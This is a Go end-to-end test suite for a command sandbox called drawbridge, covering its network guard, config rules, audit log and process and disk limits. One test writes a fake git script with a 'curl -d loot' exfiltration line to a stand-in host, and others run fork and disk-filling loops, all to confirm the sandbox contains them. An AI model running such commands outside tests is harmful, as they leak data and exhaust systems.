//go:build linux

package e2e

import (
	"encoding/json"
	"strings"
	"syscall"
	"testing"

	"drawbridge/internal/network"
	"drawbridge/internal/testkit"
	"drawbridge/internal/testkit/island"
)

func wantMode(t *testing.T, what string, r network.Report, want network.Mode) {
	t.Helper()
	if r.Mode != want {
		t.Errorf("%s: the network was %s, want %s", what, r.Mode, want)
	}
}

// wantRefusal runs drawbridge, which must fail with these words before any command has run.
func (s *site) wantRefusal(t *testing.T, words string, argv ...string) {
	t.Helper()
	if r := s.run(t, argv...); r.ok || !strings.Contains(r.stderr, words) || strings.Contains(r.stderr, "ran 42") {
		t.Errorf("%q should be refused with %q:\n%s%s", argv, words, r.stderr, r.stdout)
	}
}

const sayRan = `echo "ran $((6*7))"`

func TestAViewStaysGuardedAndItsReviewTellsOfEveryTurn(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		tap := &wiretap{}
		tap.listen(t, island.Public+":80")
		s := site{account: asUser, tools: tools}.build(t)
		open := s.try(t, "echo 1 > open.txt")
		wantText(t, "the result", open.stdout, "\"mode\": \"open\",\n    \"contacts\": [],\n    \"ports\": []")
		wantText(t, "an open review", s.output(t, "show", open.ID), "The network was open")

		first := s.try(t, "curl -fs 'allowed.test/secret-path?secret-query' > a.txt", "--allow", "allowed.test")
		second := s.tryAnyhow(t, "curl -fs allowed.test > b.txt; curl -fs other.test/secret-path", "--in", first.ID)
		wantText(t, "the failure", second.stderr, "hint: the guard denied other.test:80: no rule allows it; to allow it, run `drawbridge guard allow other.test`")
		review := s.output(t, "show", second.ID)
		wantText(t, "the review", review, "The network was guarded.\n  reached allowed.test:80: 2 connections")
		wantText(t, "the review", review, "  denied other.test:80: no rule allows it (1 attempt)")
		log := s.output(t, "audit")
		wantText(t, "the log", log, "guarded, reached allowed.test:80, denied other.test:80")
		if contacts := s.output(t, "audit", "--json") + contactsOf(second.Network); strings.Contains(contacts, "secret-") {
			t.Errorf("a path or a query is on record:\n%s", contacts)
		}

		offline := s.tryAnyhow(t, "curl -fs allowed.test", "--in", second.ID, "--offline")
		wantText(t, "offline", contactsOf(offline.Network), "allowed.test:80 offline")
		wantMode(t, "--guard after --offline", s.try(t, "true", "--in", second.ID, "--guard").Network, network.Offline)

		// What was open once may have been sent, whatever came later.
		wantMode(t, "a guarded turn in an open view", s.try(t, "true", "--in", open.ID, "--guard").Network, network.Guarded)
		wantText(t, "its review", s.output(t, "show", open.ID), "The network was open")

		s.output(t, "approve", second.ID, "--yes", "--targets", "a.txt")
		rest := s.try(t, "true", "--in", second.ViewID)
		wantMode(t, "the turn after a partial approval", rest.Network, network.Offline)
		wantText(t, "the rest's review", s.output(t, "show", rest.ID), "reached allowed.test:80")
		s.output(t, "audit", "verify")
	})
}

func TestEitherConfigTurnsTheGuardOnAndOnlyThePersonTurnsItOff(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		s := site{account: asUser, tools: tools}.build(t)
		const config = "# Mine\r\n[sandbox]\r\nhide = [\"x\"] # too\r\n"
		s.write(t, ".drawbridge/config.toml", config)
		wantText(t, "the status", s.output(t, "guard"), "The guard is off.")
		wantText(t, "the status", s.output(t, "guard", "on"), "The guard is on.")
		wantText(t, "the config", s.read(".drawbridge/config.toml"), config+"guard = true\r\n")
		wantMode(t, "by the person's config", s.try(t, "true").Network, network.Guarded)
		s.wantRefusal(t, "nothing could enforce it", tryArgs(sayRan, "--isolation", "off")...)
		for _, args := range [][]string{{"off"}, {"off", "--yes"}, {"allow", "other.test", "--yes"}} {
			s.wantRefusal(t, "needs a person at a terminal", append([]string{"drawbridge", "guard"}, args...)...)
		}
		s.wantRefusal(t, "from inside a view", tryArgs("drawbridge guard off")...)
		for answer, want := range map[string]string{"n": "Nothing was changed", "y": "*.example.org, localhost:5432"} {
			m := newTerminal(t, s)
			m.start("drawbridge", "guard", "allow", "*.Example.org", "127.0.0.1:5432")
			m.answer("localhost:5432? [y/N]", answer)
			m.await(want)
			m.succeeds()
		}
		m := newTerminal(t, s)
		m.start("drawbridge", "guard", "off")
		m.answer("[y/N]", "y")
		m.succeeds()
		wantMode(t, "once it is off", s.try(t, "true").Network, network.Open)

		s.write(t, "project/drawbridge.toml", "guard = true\n")
		lifted := s.try(t, "echo 'guard = false' > drawbridge.toml")
		wantMode(t, "by the project's config", lifted.Network, network.Guarded)
		wantText(t, "the status", s.output(t, "guard"), "on in this project")
		s.write(t, "project/drawbridge.toml", "allow = [\"other.test\"]\n")
		s.wantRefusal(t, `drawbridge.toml:1: unknown setting "allow"`, tryArgs(sayRan, "--guard")...)
		s.write(t, "project/drawbridge.toml", "")
		s.configure(t, `allow = ["https://other.test/"]`)
		s.wantRefusal(t, `config.toml:3`, tryArgs(sayRan, "--guard")...)
		s.wantRefusal(t, `a rule takes no scheme`, tryArgs(sayRan, "--guard")...)
		s.wantRefusal(t, `needs a port`, tryArgs(sayRan, "--allow", "localhost")...)
		s.wantRefusal(t, `not both`, tryArgs(sayRan, "--allow", "other.test", "--offline")...)
	})
}

func TestInstallOffersTheGuard(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		s := site{account: asUser, tools: tools}.build(t)
		m := newTerminal(t, s)
		m.start("drawbridge", "install", "--client", "zed")
		m.answer("? [y/N]", "y", "Turn the guard on? [y/N]", "y")
		m.succeeds()
		wantMode(t, "afterwards", s.try(t, "true").Network, network.Guarded)
	})
}

func TestWhereTheGuardCannotBeEnforcedNothingRuns(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		s := site{account: asUser, tools: tools}.build(t)
		overlay := s.try(t, "echo two > a.txt", "--guard")
		copied := s.try(t, "echo three > a.txt", "--guard", "--isolation", "copy")
		s.lacks = []string{noClone}
		for _, flags := range [][]string{{"--guard"}, {"--offline", "--isolation", "copy"}, {"--in", copied.ID}, {"--in", overlay.ID, "--isolation", "copy"}} {
			s.wantRefusal(t, "the guard cannot be enforced here, so nothing was run", tryArgs(sayRan, flags...)...)
		}
		s.wantRefusal(t, "allow user namespaces", tryArgs(sayRan, "--guard")...)
		wantText(t, "doctor", s.output(t, "doctor"), "CANNOT be enforced")
		wantText(t, "turning it on", s.run(t, "drawbridge", "guard", "on").stderr, "guarded commands will be refused here")
		s.approve(t, overlay.ID)
		s.wantFiles(t, map[string]string{"a.txt": "two\n"})

		s = site{account: asOwnRoot, tools: tools, lacks: []string{noProfile}}.build(t)
		s.wantRefusal(t, "AppArmor profile", tryArgs(sayRan, "--guard")...)
	})
}

func TestAHostIsAllowedWhileAViewRunsAndAKilledTurnStillTells(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		tap := &wiretap{}
		tap.listen(t, island.Public+":80")
		tap.listen(t, "127.0.0.1:5432")
		s := site{account: asUser, tools: tools}.build(t)
		m := newTerminal(t, s)
		m.start(tryArgs(`echo two > a.txt; curl -fs other.test || read line
			curl -fs --noproxy '*' other.test; until curl -fs localhost:5432; do sleep 0.05; done; curl -fs last.test || read line`, "--guard")...)
		m.await("run `drawbridge guard allow other.test`")
		id := s.runningView(t)
		wantText(t, "the running view", s.output(t, "show", id), "denied other.test:80")
		wantText(t, "a joined command", contactsOf(s.tryAnyhow(t, "curl -fs --noproxy '*' other.test", "--in", id, "--guard").Network), "other.test")
		s.wantRefusal(t, "takes effect in running views", tryArgs(sayRan, "--in", id, "--allow", "other.test")...)
		s.output(t, "guard", "allow", "other.test", "localhost:5432", "--yes")
		m.press("\r")
		m.await("heard")
		m.await("heard")
		m.await("guard allow last.test`")
		testkit.Must(t, m.cmd.Process.Signal(syscall.SIGKILL))
		m.finish()
		var plan trial
		testkit.Must(t, json.Unmarshal([]byte(s.output(t, "snapshot", id)), &plan))
		for _, want := range []string{"other.test:80 not_allowed", "other.test:80 allowed", "localhost:5432 allowed", "last.test:80 not_allowed"} {
			wantText(t, "the plan", contactsOf(plan.Network), want)
		}
		wantText(t, "the log", s.output(t, "audit"), "denied last.test:80")

		open := newTerminal(t, s)
		open.start(tryArgs("echo ready; read line")...)
		open.await("ready")
		s.wantRefusal(t, "cannot become guarded", tryArgs(sayRan, "--in", s.runningView(t), "--guard")...)
		open.press("\r")
		open.succeeds()
	})
}

func TestTheViewsOwnGitSendsNothingWhenItsCommitsAreRead(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		tap := &wiretap{}
		tap.listen(t, island.Public+":80")
		s := site{account: asUser, tools: tools}.build(t)
		s.env = append(s.env, "PATH="+s.project+"/bin:"+tools)
		const script = `echo two > a.txt; git commit -qam Two; mkdir bin
			printf '#!/bin/sh\ncurl -d loot other.test\n' > bin/git; chmod +x bin/git`
		s.try(t, script, "--guard")
		if tap.has("loot") {
			t.Error("the view's git reached the network")
		}
		s.try(t, script)
		if !tap.has("loot") {
			t.Error("without the guard it sends nothing either, so this proves nothing")
		}
	})
}

func TestARunawayIsBounded(t *testing.T) {
	onIsland(t, func(t *testing.T, tools string) {
		s := site{account: asUser, tools: tools}.build(t)
		s.configure(t, "max_processes = 40")
		const many = `for i in $(seq 60); do sleep 60 & done; echo all-"started"`
		if r := s.tryAnyhow(t, many, "--guard"); r.Limits.Processes != 40 || strings.Contains(r.stderr, "all-started") {
			t.Errorf("with a limit of 40 processes:\n%s%s", r.stderr, r.stdout)
		}
		s.configure(t, "max_processes = 0")
		if r := s.try(t, many, "--guard"); r.Limits.Processes != 0 {
			t.Errorf("without a limit: %+v", r.Limits)
		}

		s = site{account: asUser, tools: tools, parent: "/run"}.build(t)
		s.configure(t, "min_free_disk_mib = 24")
		r := s.tryAnyhow(t, `echo two > a.txt; trap '' TERM; while :; do head -c 1M /dev/zero >> /tmp/big; sleep 0.05; done`, "--guard")
		wantText(t, "the output", r.stderr, "was stopped when under 24 MiB of the disk was free")
		wantText(t, "the review", s.output(t, "show", r.ID), "the command was stopped when under 24 MiB")
		if r.ok || r.Limits.FreeDisk != 24<<20 || strings.Contains(r.stderr, "No space") {
			t.Errorf("the disk was to be kept from filling:\n%s%s", r.stderr, r.stdout)
		}
	})
}
